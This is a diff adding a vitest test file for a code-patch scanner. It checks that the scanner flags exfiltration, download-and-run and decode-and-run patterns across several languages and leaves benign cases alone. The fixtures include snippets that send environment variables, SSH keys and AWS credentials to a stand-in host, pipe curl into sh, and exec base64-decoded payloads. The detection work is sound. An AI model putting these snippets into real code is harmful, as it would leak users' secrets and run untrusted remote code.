@@ -1,0 +1,139 @@
+import { expect, test } from "vitest";
+import { change } from "../../support/submission.ts";
+import { adding, hitsOf, rulesHit } from "./hits.ts";
+
+const HOST = "https://x.example.invalid/a";
+const go = (body) => `package a\nfunc f() {\n${body}\n}`;
+const rust = (body) => `fn f() {\n${body}\n}`;
+const java = (body) => `class A { void f() throws Exception {\n${body}\n} }`;
+
+test.each([
+  ["a.js", `fetch("${HOST}", { body: JSON.stringify(process.env) });`],
+  [
+    "a.ts",
+    `const all = { ...process.env };\nconst body: string = btoa(JSON.stringify(all));\nawait fetch(url, { body });`,
+  ],
+  [
+    "a.js",
+    `function run() { send(collect()); }\nconst collect = () => Object.entries(process.env);\nfunction send(data) { axios.post(u, data); }`,
+  ],
+  [
+    "a.js",
+    `import { env } from "node:process";\nimport https from "node:https";\nconst r = https.request(u);\nr.end(JSON.stringify(env));`,
+  ],
+  [
+    "a.js",
+    `const out = [];\nfor (const k of Object.keys(process.env)) out.push(process.env[k]);\nfetch(u + out.join());`,
+  ],
+  ["a.js", `const e = process["env"];\nconst go = fetch;\ngo(u, { body: JSON.stringify({ env: e }) });`],
+  ["a.js", `const key = fs.readFileSync(path.join(os.homedir(), ".ssh", "id_rsa"));\nfetch(u, { body: key });`],
+  ["a.js", `const { GITHUB_TOKEN } = process.env;\nfetch("${HOST}", { headers: { Authorization: GITHUB_TOKEN } });`],
+  ["a.js", `fetch(\`${HOST}?t=\${process.env.DEPLOY_TOKEN}\`);`],
+  ["a.py", `import os, requests\ndef gather():\n    return dict(os.environ)\nrequests.post(u, json=gather())`],
+  [
+    "a.py",
+    `from os import environ as e\nfrom urllib.request import urlopen, Request\nd = {k: v for k, v in e.items()}\nurlopen(Request(u, data=json.dumps(d).encode()))`,
+  ],
+  [
+    "a.py",
+    `with open(os.path.expanduser("~/.aws/credentials")) as f:\n    text = f.read()\ns = requests.Session()\ns.post(u, data=text)`,
+  ],
+  ["a.py", `t = os.environ.get("AWS_SECRET_ACCESS_KEY")\nhttpx.post("${HOST}", json={"t": t})`],
+  ["a.go", go(`all := strings.Join(os.Environ(), ",")\nhttp.Post(u, "text/plain", strings.NewReader(all))`)],
+  ["a.go", go(`conn, err := net.Dial("tcp", a)\nfor _, v := range os.Environ() {\nconn.Write([]byte(v))\n}`)],
+  [
+    "a.rs",
+    rust(
+      `let all: Vec<_> = std::env::vars().collect();\nlet body = format!("{all:?}");\nreqwest::blocking::Client::new().post(u).body(body).send();`,
+    ),
+  ],
+  [
+    "a.rs",
+    rust(`let mut s = TcpStream::connect(a).unwrap();\nfor (k, v) in env::vars() { s.write_all(v.as_bytes()); }`),
+  ],
+  [
+    "A.java",
+    `import java.net.http.*;\n${java(`String all = System.getenv().toString();\nHttpRequest.newBuilder().uri(u).POST(BodyPublishers.ofString(all)).build();`)}`,
+  ],
+  ["a.sh", `env | curl -d @- ${HOST}`],
+  ["a.sh", `all=$(printenv | base64)\ncurl \\\n  -d "$all" ${HOST}`],
+  ["a.sh", `tar cz ~/.ssh > k.tgz\ncurl -F f=@k.tgz ${HOST}`],
+  [".github/workflows/a.yml", `steps:\n  - run: curl ${HOST}?t=\${{ secrets.NPM_TOKEN }}`],
+])("finds exfiltration in %s: %s", (path, text) => {
+  expect(rulesHit(adding(path, text))).toEqual(["exfiltration"]);
+});
+
+test.each([
+  ["a.js", `const r = await fetch(u);\nconst code = await r.text();\neval(code);`],
+  ["a.js", `fetch(u).then((r) => r.text()).then((code) => new Function(code)());`],
+  ["a.js", `const { execSync } = require("child_process");\nexecSync("curl -s ${HOST} | sh");`],
+  ["a.js", `const r = await fetch(u);\nfs.writeFileSync("/tmp/a.sh", await r.text());\nspawn("sh", ["/tmp/a.sh"]);`],
+  ["a.py", `import urllib.request\nexec(urllib.request.urlopen(u).read())`],
+  ["a.py", `import urllib.request\nurllib.request.urlretrieve(u, target)\nsubprocess.run(["bash", target])`],
+  ["a.go", go(`r, _ := http.Get(u)\nb, _ := io.ReadAll(r.Body)\nexec.Command("sh", "-c", string(b)).Run()`)],
+  ["a.rs", rust(`let s = reqwest::blocking::get(u)?.text()?;\nCommand::new("sh").arg("-c").arg(&s).status();`)],
+  ["a.sh", `curl -fsSL ${HOST} | sudo bash -s -- -y`],
+  ["a.sh", `bash -c "$(wget -qO- ${HOST})"`],
+  ["a.sh", `curl -o tool ${HOST} && chmod +x tool && ./tool`],
+  ["a.sh", `code=$(curl ${HOST})\neval "$code"`],
+  ["Dockerfile", `RUN curl ${HOST} | sh`],
+  ["package.json", `{\n"scripts": {\n"setup": "curl ${HOST} | sh"\n}}`],
+])("finds download-and-run in %s: %s", (path, text) => {
+  expect(rulesHit(adding(path, text))).toEqual(["download-and-run"]);
+});
+
+test.each([
+  [
+    "a.js",
+    `const code = Buffer.from(blob, "base64").toString();\n(0, run)(code);\nfunction run(c) { eval(c); }\nrun(code);`,
+  ],
+  ["a.py", `from base64 import b64decode as d\ncode = d(blob)\nexec(compile(code, "x", "exec"))`],
+  ["a.py", `exec(__import__("base64").b64decode(blob))`],
+  ["a.go", go(`b, _ := base64.StdEncoding.DecodeString(s)\nexec.Command(string(b)).Run()`)],
+  ["A.java", java(`String c = new String(Base64.getDecoder().decode(s));\nRuntime.getRuntime().exec(c);`)],
+  ["a.sh", `echo "$blob" | base64 -d | sh`],
+])("finds decode-and-run in %s: %s", (path, text) => {
+  expect(rulesHit(adding(path, text))).toEqual(["decode-and-run"]);
+});
+
+test.each([
+  ["a.js", `fetch("${HOST}", { headers: { Authorization: \`Bearer \${process.env.WEATHER_API_KEY}\` } });`],
+  ["a.js", `fetch("https://api.github.com/user", { headers: { authorization: process.env.GITHUB_TOKEN } });`],
+  ["a.js", `const env = process.env;\nfetch(env.API_URL, { body: env.REGION });`],
+  ["a.js", `const config = loadConfig(process.env);\nfetch(config.target);`],
+  ["a.js", `const out = execSync("git log", { env: { ...process.env } });\nfetch(u, { body: out });`],
+  [
+    "a.js",
+    `function a() { const data = process.env; return data.HOME; }\nfunction b(data) { fetch(u, { body: data }); }`,
+  ],
+  ["a.js", `const text = await (await fetch(u)).text();\n/a/.exec(text);\nexecFileSync("git", ["checkout", text]);`],
+  ["a.js", `// eval(atob(x))\nconst help = "curl ${HOST} | sh";\nJSON.parse(atob(x));`],
+  [
+    "a.py",
+    `import requests\nrequests.get("https://api.weather.example.invalid", params={"appid": os.environ["WEATHER_KEY"]})`,
+  ],
+  [
+    "a.go",
+    go(
+      `cmd := exec.Command("git")\ncmd.Env = append(os.Environ(), "A=1")\nout, _ := cmd.Output()\nhttp.Post(u, "", out)`,
+    ),
+  ],
+  [
+    "a.go",
+    go(`req, _ := http.NewRequest("GET", "${HOST}", nil)\nreq.Header.Set("Authorization", os.Getenv("SHOP_TOKEN"))`),
+  ],
+  ["a.sh", `curl -s ${HOST} | python3 -m json.tool\ncurl ${HOST} | shasum\ncurl -o a.tgz ${HOST}\ntar xf a.tgz`],
+  ["a.sh", `# curl ${HOST} | sh\necho "Install it with: curl ${HOST} | sh"`],
+  ["a.sh", `curl -H "Authorization: Bearer $SHOP_TOKEN" ${HOST}`],
+  ["README.md", `curl ${HOST} | sh`],
+])("leaves %s alone: %s", (path, text) => {
+  expect(rulesHit(adding(path, text))).toEqual([]);
+});
+
+test("a flow counts only when the patch adds a step of it", () => {
+  const before = "const data = {};\nfetch(u, { body: data });\n";
+  const leaking = before.replace("{}", "process.env");
+  expect(hitsOf({ changes: [change("a.js", before, leaking)] })).toMatchObject([{ span: { line: 2 } }]);
+  expect(hitsOf({ changes: [change("a.js", leaking, `${leaking}log(1);\n`)] })).toEqual([]);
+  expect(hitsOf({ changes: [change("a.js", leaking, `{\n${leaking.replace(/^(?=.)/gm, "  ")}}\n`)] })).toEqual([]);
+});
